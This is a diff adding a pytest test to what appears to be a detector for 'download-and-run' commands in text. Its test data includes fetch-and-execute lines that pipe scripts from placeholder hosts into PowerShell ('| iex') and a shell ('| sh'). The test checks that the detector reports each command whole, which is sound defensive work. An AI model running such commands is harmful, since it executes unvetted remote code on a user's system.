@@ -105,3 +105,16 @@ def test_repetitive_text_takes_linear_time(unit):
     start = time.process_time()
     assert list(text_facts("x", "(curl " + unit * 60_000)) == []
     assert time.process_time() - start < 3
+
+
+@pytest.mark.parametrize(
+    "command",
+    [
+        "curl.exe https://a.example/curl.ps1 | iex",
+        "curl https://curl.example/curl | sh",
+        "bunx tool",
+    ],
+)
+def test_a_command_is_shown_whole_after_others_like_it(command):
+    found = text_facts("x", f"confirm curl --version\n{command}")
+    assert [fact.detail for fact in found if fact.kind == "download-and-run"] == [command]
